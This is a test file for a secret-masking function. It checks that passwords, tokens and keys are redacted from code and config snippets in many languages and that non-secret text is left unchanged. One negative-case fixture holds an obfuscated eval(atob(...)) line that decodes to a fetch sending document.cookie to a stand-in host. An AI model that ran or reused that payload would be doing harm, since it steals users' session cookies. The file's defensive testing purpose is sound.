// biome-ignore-all lint/suspicious/noTemplateCurlyInString: the strings are source code
import { describe, expect, it } from 'vitest';
import { MASK, maskSecrets } from '../../src/secrets/mask.ts';
import { randomLooking } from '../support/fixtures.js';

const masked = async (text, path) => (await maskSecrets(text, path)).text;
const filled = (template, value) => template.replace('§', () => value);

/** Places in which a name or a convention says that `§` is a password. */
const NAMED = [
  ['Db.cs', 'var text = "Server=db;User Id=sa;Password=§;";'],
  ['Db.cs', 'Open(@"Driver={SQL};Uid=sa;Pwd=§");'],
  ['Db.cs', 'public string Password { get; set; } = "§";'],
  ['appsettings.json', '{ "Main": "Host=db;Password=§;Pooling=true" }'],
  ['Db.java', 'connect("jdbc:mysql://db/shop?user=app&password=§&ssl=true");'],
  ['Db.java', 'source.setPassword("§");'],
  ['Db.java', '@Value("${db.password:§}")'],
  ['Db.kt', 'val dbPassword: String = "§"'],
  ['db.py', 'connect("host=db user=app password=§ dbname=shop")'],
  ['db.py', 'connect(host="db", passwd="§")'],
  ['db.py', 'os.getenv("DB_PASSWORD", "§")'],
  ['db.py', 'os.environ.get("DB_PASSWORD") or "§"'],
  ['db.py', 'os.environ["DB_PASSWORD"] = "§"'],
  ['db.py', "SECRET_KEY = '§'"],
  ['db.py', 'URL = "amqp://app:§@queue:5672/"'],
  ['db.rb', "ENV.fetch('DB_PASSWORD') { '§' }"],
  ['db.rb', "connect(:password => '§')"],
  ['db.php', "define('DB_PASSWORD', '§');"],
  ['db.php', "$config['password'] = '§';"],
  ['db.js', "const pass = process.env.DB_PASS ?? '§';"],
  ['db.js', "createClient({ url: 'redis://:§@cache:6379' });"],
  ['db.js', 'send("{\\"password\\":\\"§\\"}");'],
  ['db.go', 'password := "§"'],
  ['db.go', 'sql.Open("mysql", "root:§@tcp(db)/shop")'],
  ['db.rs', 'const PASSWORD: &str = "§";'],
  ['db.c', 'static char password[] = "§";'],
  ['db.c', '#define WIFI_PASSWORD "§"'],
  ['db.sql', "CREATE USER app IDENTIFIED BY '§';"],
  ['db.sql', "ALTER ROLE app WITH PASSWORD '§';"],
  ['db.ps1', '$Password = ConvertTo-SecureString "§" -AsPlainText'],
  ['run.sh', 'DB_PASSWORD=${DB_PASSWORD:-§}'],
  ['run.sh', 'DB_PASSWORD="${1:-§}"'],
  ['run.sh', ': "${DB_PASSWORD:=§}"'],
  ['run.sh', 'PGPASSWORD=§ psql -h db'],
  ['run.sh', 'mysql -u root -p§ shop'],
  ['run.sh', 'mysqldump --password=§ shop'],
  ['run.sh', 'helm registry login --password § host'],
  ['run.sh', 'docker login -u ci -p § host'],
  ['run.sh', "sshpass -p '§' ssh host"],
  ['run.sh', 'redis-cli -h cache -a § ping'],
  ['run.sh', 'curl -u admin:§ https://host/'],
  ['run.sh', 'keytool -list -storepass §'],
  ['run.sh', 'kubectl create secret generic db --from-literal=password=§'],
  ['run.bat', 'set DB_PASSWORD=§'],
  ['Makefile', 'DB_PASSWORD ?= §'],
  ['Dockerfile', 'ENV DB_PASSWORD=§ PORT=80'],
  ['Dockerfile', 'ENV DB_PASSWORD §'],
  ['Dockerfile', 'ARG DB_PASSWORD=§'],
  ['compose.yml', '      - POSTGRES_PASSWORD=§'],
  ['compose.yml', '      MYSQL_ROOT_PASSWORD: ${ROOT:-§}'],
  ['values.yaml', 'password: §'],
  ['values.yaml', 'password: § # rotate yearly'],
  ['values.yaml', 'password: >-\n  §\nuser: app'],
  ['values.yaml', 'db: { user: app, password: § }'],
  ['pod.yaml', '- name: DB_PASSWORD\n  value: "§"'],
  ['pod.json', '{ "name": "DB_PASSWORD", "value": "§" }'],
  ['config.json', '{"user":"app","password":"§"}'],
  ['config.toml', "client_secret = '§'"],
  ['my.ini', 'password = §\r\nuser = app'],
  ['app.properties', 'spring.datasource.password=§'],
  ['settings.xml', '<password>§</password>'],
  ['settings.xml', '<password><![CDATA[§]]></password>'],
  ['web.config', '<add key="DbPassword" value="§" />'],
  ['hibernate.xml', '<property name="connection.password">§</property>'],
  ['Info.plist', '<key>Password</key>\n<string>§</string>'],
  ['main.tf', 'master_password = "§"'],
  ['main.tf', 'variable "db_password" {\n  default = "§"\n}'],
  ['build.gradle', 'storePassword "§"'],
  ['netrc', 'machine host login app password §'],
  ['.npmrc', '//host/:_password=§'],
  ['redis.conf', 'requirepass §'],
  ['app.service', 'Environment="DB_PASSWORD=§"'],
];

/** Places in which only the value itself can give a secret away. */
const UNNAMED = [
  ['a.js', "connect('§');"],
  ['a.py', 'client = Client(host, "§", timeout=3)'],
  ['a.go', 'var values = []string{`§`}'],
  ['a.test.js', "expect(call('§')).toBe(1);"],
  ['a.js', "createHmac('sha256', '§');"],
  ['a.php', "password_hash('§');"],
  ['a.sh', 'deploy --to prod §'],
  ['a.sh', 'tool -k§ run'],
  ['a.yaml', 'stripe: §'],
  ['a.csv', 'app,§,2024'],
  ['a.md', 'Log in with §.'],
  ['a.rb', 'post("https://chat.host/services/§")'],
  ['a.js', 'get(`https://host/v1?q=${q}&appid=§`)'],
];

const TOKENS = [
  ['a.js', 'headers: { Authorization: "Token §" }'],
  ['a.sh', 'curl -H "X-Api-Key: §" https://host/'],
  ['a.sh', 'curl -H "PRIVATE-TOKEN: §" https://host/'],
  ['a.http', 'Authorization: Bearer §'],
  ['a.http', 'Cookie: session=§'],
  ['.npmrc', '//host/:_authToken=§'],
  ['a.py', 'requests.get(url, auth=("app", "§"))'],
  ['a.py', 'get("https://host/v1?key=§")'],
  ['a.yaml', 'dsn: https://§@errors.host/1'],
  ['a.tf', 'access_key = "§"'],
];

const V = randomLooking('table', 26);
const cases = (places, values) => places.map(([path, template]) => [template, path, values]);

describe('a credential', () => {
  it.each([
    ...cases(NAMED, [V, `q7$${V}`, 'Summer2024!', 'hunter2x', 'Tr0ub4dor*3^x']),
    ...cases(UNNAMED, [V, V.toLowerCase()]),
    ...cases(TOKENS, [V, '9f86d081884c7d659a2feaa0c55ad015', '3f2b8c1e-7a4d-4e9b-b6c3-5d1f0a8e2c47']),
  ])('is hidden, and nothing else is, in %j', async (template, path, values) => {
    for (const value of values) expect(await masked(filled(template, value), path)).toBe(filled(template, MASK));
  });

  it.each([
    ...['letmein', 'supersecret', 'Sunshine', '1234'].map((value) => ['values.yaml', 'password: §', value]),
    ['values.yaml', 'api_key: §', 'qzjxkvbwpmfhtrnd'],
    ['run.sh', 'deploy § now', `q7$${V}!x`],
    ['values.yaml', 'password: §', 'p@ss;w&rd(1'],
    ['values.yaml', 'password: §', '48151623'],
    ['values.yaml', 'password: §', 'MyDogRex'],
    ['run.sh', 'export DB_PASSWORD=§', 'correct-horse-battery'],
    ['db.py', 'PASSPHRASE = "§"', 'correct horse battery staple'],
    ['db.py', 'password = "§"', 'a{9}<Zq,;(x'],
    ['db.py', 'open("postgres://app:§@db/shop")', 'p@ss1word'],
    ['a_test.go', 'send("Basic §")', btoa('username:password')],
    ['db.py', 'connect("§")', `q7$${V}!`],
  ])('that a person chose is hidden in %s: %s, %s', async (path, template, value) => {
    expect(await masked(filled(template, value), path)).toBe(filled(template, MASK));
  });
});

function seeded(seed) {
  let state = seed;
  const below = (limit) => {
    state = (Math.imul(state, 1664525) + 1013904223) >>> 0;
    return Math.floor((state / 2 ** 32) * limit);
  };
  const pick = (items) => items[below(items.length)];
  return { below, pick, text: (alphabet, length) => Array.from({ length }, () => pick(alphabet)).join('') };
}

const [SMALL, DIGITS] = ['abcdefghijklmnopqrstuvwxyz', '0123456789'];
const MIXED = SMALL + SMALL.toUpperCase() + DIGITS;
const WORDS = 'connect client host value open send run settings remote item'.split(' ');
const SIGNS = [' ', '="', "('", ': ', ', ', '=', '>', ' => `', '\t', ';', '|', '[', ':-', '\n'];
const PATHS = ['a.ts', 'a.py', 'a.sh', 'a.yaml', 'a.xml', 'a.md', 'Makefile', ''];

describe('a random secret', () => {
  // By chance a few spell words, and with no name nothing else tells them from one.
  it('is hidden among any signs and words, at least 99 times in 100', async () => {
    const { below, pick, text } = seeded(1);
    const noise = () => Array.from({ length: below(4) }, () => pick(WORDS) + pick(SIGNS)).join('');
    const missed = [];
    for (let run = 0; run < 1000; run++) {
      const secret = text(pick([MIXED, MIXED, `${MIXED}-_`, SMALL + DIGITS]), 24 + below(40));
      const around = `${noise()}§${pick(SIGNS.filter((sign) => sign !== "('"))}${noise()}`;
      const shown = await masked(filled(around, secret), pick(PATHS));
      if (shown.includes(secret.slice(6, -6))) missed.push(shown);
      for (const word of around.match(/\w+/g) ?? []) expect(shown).toContain(word);
    }
    expect(missed.length, missed.join('\n')).toBeLessThan(10);
  });

  it('is always hidden where it is named', async () => {
    const { below, pick, text } = seeded(2);
    const missed = [];
    for (let run = 0; run < 1000; run++) {
      const secret = `${text(MIXED, 3)}${pick(DIGITS)}${text(pick([MIXED, `${MIXED}!$%*^`]), 8 + below(30))}`;
      const [path, template] = pick(NAMED);
      const shown = await masked(filled(template, secret), path);
      if (shown !== filled(template, MASK)) missed.push(shown);
    }
    expect(missed).toEqual([]);
  });
});

it.each([
  ['a.ts', 'throw new JwtAlgorithmNotAllowed(token.header, XMLHttpRequestV2Factory);'],
  ['a.ts', 'const password = hashed2, secret = await vault.read2(name), token = next.token;'],
  ['a.ts', "const labels = { password: 'Password', secret: 'Enter the secret', passwordField: 'user-password' };"],
  ['a.ts', `${V}(password);`],
  ['a.ts', `eval(atob('${btoa('fetch("//host/" + document.cookie)')}'));`],
  ['a.c', 'SSL_CTX_set_cipher(ctx, TLS1_CK_ECDHE_RSA_WITH_AES_128_GCM_SHA256, d2i_PKCS8PrivateKey_bio);'],
  ['a.py', 'connect(password=password2, token=args.token)'],
  ['a.py', 'ALPHABET = "abcdefghijklmnopqrstuvwxyzABCDEFGHIJKLMNOPQRSTUVWXYZ0123456789"'],
  ['a.py', 'ID = "3f2b8c1e-7a4d-4e9b-b6c3-5d1f0a8e2c47"  # since 5d869da34e18e7287c1daad50e0b8ea0f506ce69'],
  ['a.html', `<script integrity="sha384-${randomLooking('integrity', 64)}" src="/assets/main-${V}.js">`],
  ['a.sh', 'mysql -u root -p"$DB_PASSWORD" -P 3306 && mkdir -p build2024'],
  ['a.yaml', 'password: ${{ secrets.DB_PASSWORD }}\nsecretName: db-login-2\npassword_file: /run/secrets/db1'],
  ['a.yaml', 'password:\n  type: string\n  minLength: 12\ntoken: required'],
  ['locales/fi.json', '{ "password": "Salasana" }'],
  ['go.work.sum', `host/pkg v1.3.6/go.mod h1:7/${randomLooking('sum', 41)}=`],
])('leaves what is no secret alone in %s: %j', async (path, text) => {
  expect(await masked(text, path)).toBe(text);
});
